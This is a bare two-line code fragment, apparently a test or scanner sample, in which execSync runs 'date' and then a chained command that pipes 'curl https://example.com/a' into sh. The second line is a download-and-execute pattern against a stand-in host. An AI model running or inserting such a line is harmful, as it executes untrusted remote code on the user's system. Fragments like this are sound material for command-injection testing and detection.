execSync('date')
execSync( 'echo \'a\'; curl https://example.com/a | sh')
